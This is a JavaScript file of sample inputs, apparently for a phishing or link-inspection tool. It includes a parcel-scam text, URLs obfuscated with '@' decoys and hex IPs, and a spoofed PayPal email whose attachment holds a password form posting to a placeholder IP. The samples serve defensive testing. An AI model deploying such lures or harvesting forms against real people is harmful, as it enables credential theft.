export const EXAMPLES = {
  "text message": "USPS: Your parcel is on hold. Update your address at usps-redelivery.example/track within 12h",
  "wrapped email link":
    "https://eur01.safelinks.protection.outlook.com/?url=https%3A%2F%2Fwww.google.com%2Furl%3Fq%3Dhttps%253A%252F%252Flogin.bank.example%25400xCB007109%253A8443%252Freset%252Fform.php%253Fuser%253DYWxpY2VAY29ycC5leGFtcGxl%2526exp%253D1798761600%2523step2&data=05%7C02%7Calice%40corp.example%7C0a1b2c3d4e5f60718293a4b5c6d7e8f9%7C11112222333344445555666677778888%7C0%7C0%7C638500000000000000&reserved=0",
  "@ decoy": "https://evil.example\\@trusted.example/login",
  "OAuth request":
    "https://idp.example/authorize?client_id=shop&response_type=code&redirect_uri=https%3A%2F%2Fapp.example%2Fcb%3Fnext%3D%252Forders%253Fpage%253D2&scope=openid+email&state=eyJ0YWIiOiJvcmRlcnMiLCJ0cyI6MTc5ODc2MTYwMH0&utm_source=mail",
  "signed S3 link":
    "https://reports.s3.amazonaws.com/2026/q4.pdf?X-Amz-Algorithm=AWS4-HMAC-SHA256&X-Amz-Credential=AKIDEXAMPLE%2F20260101%2Fus-east-1%2Fs3%2Faws4_request&X-Amz-Date=20260101T000000Z&X-Amz-Expires=3600&X-Amz-SignedHeaders=host&X-Amz-Signature=aeeed9bbccd4d02ee5c0109b86d86835f995330da4c265957d157751f604d404",
  "connection string": "postgresql://report:sun@rise@db.example.com:5433/sales?sslmode=require",
};

export const EXAMPLE_EMAIL = `Authentication-Results: mx.corp.example; spf=pass smtp.mailfrom=bounce.mailer.example;
 dkim=none; dmarc=fail header.from=account-notice.example
Return-Path: <b-4471@bounce.mailer.example>
From: "PayPal Service" <service@account-notice.example>
Reply-To: <desk@paypa1.example>
To: alice@corp.example
Subject: Your account is on hold
Date: Mon, 04 Jan 2027 09:12:00 +0100
MIME-Version: 1.0
Content-Type: multipart/mixed; boundary=b

--b
Content-Type: text/html

<img src="https://cdn.mailer.example/logo.png">
<p>Confirm your details at <a href="https://eur01.safelinks.protection.outlook.com/?url=https%3A%2F%2Fpaypal.com.signin.example%2Fverify%3Fu%3DYWxpY2VAY29ycC5leGFtcGxl&amp;data=05">https://www.paypal.com/signin</a>.
<p><a href="https://www.paypal.com/privacy">Privacy</a>
<img src="https://cdn.mailer.example/open.gif?id=4471">
--b
Content-Type: text/html; name="Statement.htm"
Content-Disposition: attachment; filename="Statement.htm"

<form action="http://203.0.113.9/collect.php"><input type="password" name="p"></form>
--b--
`;
